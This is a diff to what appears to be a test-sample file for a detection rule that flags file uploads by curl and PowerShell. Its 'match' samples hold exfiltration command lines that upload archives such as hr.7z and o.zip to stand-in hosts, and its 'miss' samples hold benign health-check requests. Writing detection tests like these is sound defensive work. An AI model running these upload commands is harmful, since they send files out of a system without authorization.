@@ -18,6 +18,12 @@ samples:
       CommandLine: 'curl.exe -F "f=@C:\Temp\hr.7z" https://drop.example.net/'
     - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
       CommandLine: 'powershell.exe -Command "Invoke-RestMethod https://drop.example.net -Method Put -InFile C:\Temp\hr.zip"'
+    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
+      CommandLine: 'powershell -Command "Invoke-RestMethod -Uri http://203.0.113.5/u -Method Post -InFile C:\ProgramData\o.zip"'
   miss:
     - Image: 'C:\Windows\System32\curl.exe'
       CommandLine: 'curl.exe -f https://status.corp.example/health'
+    - Image: 'C:\Windows\System32\curl.exe'
+      CommandLine: 'curl -I https://intranet.corp.example'
+    - Image: 'C:\Windows\System32\curl.exe'
+      CommandLine: 'curl -s http://localhost:8080/health'
